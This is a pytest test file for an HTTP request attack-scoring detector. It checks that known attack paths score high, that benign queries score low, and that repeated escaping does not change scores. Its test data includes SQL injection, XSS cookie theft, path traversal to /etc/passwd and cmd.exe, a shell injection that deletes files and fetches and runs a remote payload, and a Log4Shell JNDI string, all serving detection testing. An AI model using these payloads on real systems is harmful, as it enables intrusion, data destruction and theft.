from urllib.parse import quote

import polars as pl
import pytest
from hypothesis import given
from hypothesis import strategies as st

from wirelex.models.characters import PACKAGED
from wirelex.models.requests import MAY_INJECT, attack_odds


def odds(request):
    return attack_odds(pl.Series([request], dtype=pl.String)).item()


@pytest.mark.parametrize(
    "target",
    [
        "/products.php?cat=1'+or+1=1--+",
        "/p?id=1'/**/uNiOn/**/SeLeCt/**/1,2,3%23",
        "/s?q=%3Cscript%3Ealert(document.cookie)%3C%2Fscript%3E",
        "/cgi-bin/.%2e/.%2e/.%2e/.%2e/etc/passwd",
        "/scripts/..%c0%af..%c0%af../winnt/system32/cmd.exe?/c+dir",
        "/shell?cd+/tmp;rm+-rf+*;wget+http://203.0.113.9/a;sh+/tmp/a",
        "/?x=$%7B$%7Blower:j%7Dndi:dns://x.example/a%7D",
    ],
)
def test_attacks_score_high_even_in_padding(target):
    assert pl.Series([f"GET {target}"]).str.contains(MAY_INJECT).item()
    assert odds(f"GET {target}") > 5
    assert odds(f"GET {'/static/images' * 60}{target}{'&page=2' * 100}") > 3


@pytest.mark.parametrize(
    "target",
    [
        "/search?q=o%27reilly+books+and+videos",
        "/search?q=how+to+select+a+credit+union+from+a+list",
        "/css?family=Open+Sans:400,700|Roboto:300,400|Lato",
        "/odata/Users?$filter=Name%20eq%20'Milk'%20and%20Price%20lt%202.55",
        "/Shared%20Documents/Q3%20report%20(final)%20-%20John's%20copy.docx",
        "/count?" + "seen[]=banner|12||0|||&" * 80,
    ],
)
def test_harmless_punctuation_scores_low(target):
    assert odds(f"GET {target}") < 0


@given(st.text(st.characters(codec="ascii"), max_size=40))
def test_layers_of_escapes_change_nothing(value):
    escaped = "".join(f"\\x{ord(character):02x}" for character in value)
    assert len({odds(f"GET /?q={each}") for each in (value, quote(value), quote(quote(value, "")), escaped)}) == 1


_PIECES = st.sampled_from(["%", "%2", "%25", "%u", "%u00", "\\x", "%c0", "%af", "5", "f", "é", "\0"])


@given(st.lists(st.none() | st.lists(_PIECES | st.text(max_size=3), max_size=12).map("".join), max_size=12))
def test_any_text_is_read_and_no_request_sways_another(requests):
    assert attack_odds(pl.Series(requests, dtype=pl.String)).to_list() == [odds(each) for each in requests]


def test_the_weights_are_small():
    assert PACKAGED.stat().st_size < 1_000_000
